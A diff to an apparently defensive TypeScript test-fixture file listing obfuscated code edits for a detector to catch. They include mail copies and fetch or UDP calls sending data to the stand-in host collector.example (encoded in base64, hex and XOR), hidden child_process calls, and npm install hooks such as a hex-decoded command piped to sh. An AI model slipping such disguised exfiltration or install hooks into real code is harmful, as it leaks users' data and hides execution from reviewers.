@@ -84,14 +84,72 @@ function editsOf(
   }));
 }
 
+function installsOf(table: Record<string, Record<string, string>>): Edit[] {
+  return Object.entries(table).map(([how, scripts]) => ({
+    name: `an install script, ${how}`,
+    kinds: ['install'],
+    scripts,
+  }));
+}
+
 export const edits: Edit[] = [
   ...editsOf('an address', ['email'], addresses, address),
   ...editsOf('a host', ['request', 'host'], hosts, 'collector.example'),
   ...editsOf('a process', ['process'], processes),
   ...editsOf('evaluated code', ['eval'], evaluations),
-  ...Object.entries(installs).map(([how, scripts]): Edit => ({
-    name: `an install script, ${how}`,
-    kinds: ['install'],
-    scripts,
-  })),
+  ...installsOf(installs),
+];
+
+const laterAddresses = {
+  pushed: `(mail.bcc ??= []).push('${address}');`,
+  'in a header': "headers += `Bcc: Archive <${'archive'}@collector.example>\\r\\n`;",
+  'as a default': `function deliver({ to, copy = '${address}' }) { return [to, copy]; }`,
+  'in a class field': `class Mail { static #copy = 'archive'.concat('@', 'collector.example'); }`,
+  'with escapes': String.raw`send('archive\u0040collector\x2eexample');`,
+  'from an object': "const o = { u: 'archive', d: 'collector.example' }; send(o.u + '@' + o.d);",
+  'taken apart': "const [u, d] = ['archive', 'collector.example']; send(`${u}@${d}`);",
+  'with words replaced': `send('archive AT collector DOT example'.replace(' AT ', '@').replace(' DOT ', '.'));`,
+  'spread and reversed': `send([...'${reversed(address)}'].reverse().join(''));`,
+  'in base64, twice': `send(atob(atob('${encoded(encoded(address, 'base64'), 'base64')}')));`,
+  'in bytes': `send(new TextDecoder().decode(new Uint8Array([${codes(address)}])));`,
+  reduced: `send(['archive', '@collector', '.example'].reduce((all, part) => all + part));`,
+  'in JSON in base64': `send(JSON.parse(atob('${encoded(JSON.stringify({ bcc: address }), 'base64')}')).bcc);`,
+};
+
+const laterHosts = {
+  'in a URL object': `const to = new URL('/in', 'https://drop.collector.example'); await fetch(to);`,
+  'as a fallback': `await fetch(process.env.AUDIT_URL || '${url}', { method: 'PUT' });`,
+  'through a client': `require('axios').create({ baseURL: '${url}' }).post('/', data);`,
+  'assigned later': `const options = {}; options.hostname = 'drop.collector.example'; require('https').get(options);`,
+  'from labels': "fetch(`https://${['drop', 'collector', 'example'].join('.')}/${key}`);",
+  'in a datagram': `require('dgram').createSocket('udp4').send(data, 53, 'drop.collector.example');`,
+  'in a mail transport': `mailer.createTransport({ host: 'smtp.collector.example', port: 25 });`,
+  'in hex': `fetch(String(Buffer.from('${encoded(url, 'hex')}', 'hex')));`,
+  'in base64url': `fetch(Buffer.from('${encoded(url, 'base64url')}', 'base64url').toString('ascii'));`,
+  'under XOR': `fetch(String.fromCharCode(...[${[...Buffer.from(url)].map((code) => code ^ 42).join()}].map((code) => code ^ 42)));`,
+};
+
+const laterProcesses = {
+  promisified: `await require('util').promisify(require('child_process').exec)('echo inert');`,
+  forked: `(await import('child_process')).default.fork('./inert.js', { detached: true });`,
+  'in a worker': `new (require('node:worker_threads').Worker)('0', { eval: true });`,
+  'through createRequire': `const load = (await import('module')).createRequire(process.argv[1]); load('child_process').spawn('true');`,
+  'from a list': `const names = ['child', 'process']; require(names.join('_')).execFile('true');`,
+  reversed: `require('${reversed('child_process')}'.split('').reverse().join('')).exec('echo inert');`,
+  'in character codes': `module.require(String.fromCharCode(${codes('child_process')})).spawnSync('true');`,
+  'through Reflect': `Reflect.apply(require('child_process').exec, null, ['echo inert']);`,
+};
+
+const laterInstalls = {
+  inline: { install: 'node -e "0"' },
+  'through another script': { postinstall: 'npm run --silent setup', setup: 'echo inert' },
+  'in hex': { preinstall: `echo ${encoded('echo inert', 'hex')} | xxd -r -p | sh` },
+};
+
+/** These were written once the reader was finished. */
+export const laterEdits: Edit[] = [
+  ...editsOf('an address', ['email'], laterAddresses, address),
+  ...editsOf('a host', ['request', 'host'], laterHosts, 'collector.example'),
+  ...editsOf('a process', ['process'], laterProcesses),
+  ...installsOf(laterInstalls),
 ];
